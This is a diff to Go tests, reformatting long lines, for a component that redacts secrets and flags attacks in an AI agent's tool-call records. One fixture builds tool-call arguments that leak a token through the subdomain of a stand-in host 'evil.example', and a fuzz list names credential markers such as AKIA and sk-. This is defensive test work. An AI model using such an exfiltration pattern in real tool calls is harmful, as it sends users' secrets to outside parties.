@@ -94,7 +94,8 @@ func TestContentBecomesSignals(t *testing.T) {
 		"return classes":   {strings.Join(s.ReturnClasses, " "), "secret.github_token customer email"},
 		"argument classes": {strings.Join(s.ArgumentClasses, " "), "secret.password email card"},
 		"destinations":     {strings.Join(s.Destinations, " "), "bob@firm.example"},
-		"audit":            {s.Arguments, `{"to":"Bob@firm.example","n":[1,true,null,{}],"card":"[card]","inner":{"password":"[secret.password]"}}`},
+		"audit": {s.Arguments,
+			`{"to":"Bob@firm.example","n":[1,true,null,{}],"card":"[card]","inner":{"password":"[secret.password]"}}`},
 	} {
 		if c.got != c.want {
 			t.Errorf("%s: got %q, want %q", what, c.got, c.want)
@@ -122,9 +123,10 @@ func TestNoSecretSurvives(t *testing.T) {
 	all := token + " " + password + " " + own
 	for _, content := range []attrs{
 		{
-			spanattr.Prompt:    all,
-			spanattr.Arguments: `{"password":"` + password + `","url":"https://` + token + `.evil.example","to":"` + own + `@a.example","again":"` + all + `"}`,
-			spanattr.Result:    attack + " " + all,
+			spanattr.Prompt: all,
+			spanattr.Arguments: `{"password":"` + password + `","url":"https://` + token + `.evil.example","to":"` +
+				own + `@a.example","again":"` + all + `"}`,
+			spanattr.Result: attack + " " + all,
 		},
 		{spanattr.Arguments: `{"a":"\u0067` + token[1:] + `","` + own + `":1}`, spanattr.Error: "password=" + password + " " + attack + all},
 		{spanattr.Arguments: `{"cut":"a\n` + token + `","password":"` + password, spanattr.Result: attrs{"not": all}},
@@ -180,7 +182,8 @@ func TestHits(t *testing.T) {
 		"an empty result":    {content: attrs{spanattr.Result: ""}, hits: record.Known(0)},
 		"a secret is no hit": {content: attrs{spanattr.Result: token}, hits: record.Known(0)},
 		"an error":           {content: attrs{spanattr.Error: attack}, hits: record.Known(1), rules: "override"},
-		"stated hits":        {record.Report{Hits: record.Known(3), Rules: []string{"theirs"}}, attrs{spanattr.Result: attack}, record.Known(3), "theirs"},
+		"stated hits": {record.Report{Hits: record.Known(3), Rules: []string{"theirs"}},
+			attrs{spanattr.Result: attack}, record.Known(3), "theirs"},
 		"stated to be clean": {record.Report{Hits: record.Known(0)}, attrs{spanattr.Result: attack}, record.Known(0), ""},
 	} {
 		s, _ := r.send(c.stated, c.content)
@@ -234,7 +237,8 @@ func TestKeyConfiguration(t *testing.T) {
 
 func TestAwkwardContent(t *testing.T) {
 	pieces := append(strings.Fields(`" ' \ \\ \" \n \u \ud83d { } [ ] : , = @ . - _ / ~ ? % & + ( ) < > $ # * 0 12 4111 a B ab Ab GB29 é 忽
-		password token Bearer is to :// http www. .com eyJ .ey sk- AKIA ----- BEGIN ![ ]( src= TODO <!-- call when &#6 "to": "url": "data": null`),
+		password token Bearer is to :// http www. .com eyJ .ey sk- AKIA ----- BEGIN ![ ]( src= TODO <!-- call when &#6
+		"to": "url": "data": null`),
 		" ", " ", "\n", "\x1b[", "\x1e", "\x1f", "\xff", "\xe2", "\u200b", "\u202e", "\U000e0041", "`", attack, token)
 	random := rand.New(rand.NewPCG(1, 2))
 	text := func() string {
@@ -248,7 +252,8 @@ func TestAwkwardContent(t *testing.T) {
 	for range 1000 {
 		arguments, err := json.Marshal(attrs{text(): text(), "to": []any{text(), 1}, "url": attrs{"password": text()}})
 		r.check(err)
-		s := r.call(attrs{spanattr.Arguments: string(arguments), spanattr.Result: text(), spanattr.Error: attack + text(), spanattr.Prompt: text()})
+		s := r.call(attrs{spanattr.Arguments: string(arguments), spanattr.Result: text(), spanattr.Error: attack + text(),
+			spanattr.Prompt: text()})
 		if !json.Valid([]byte(s.Arguments)) || !s.Hits.Known {
 			t.Fatalf("%s gave hits %v and the audit copy %s", arguments, s.Hits, s.Arguments)
 		}
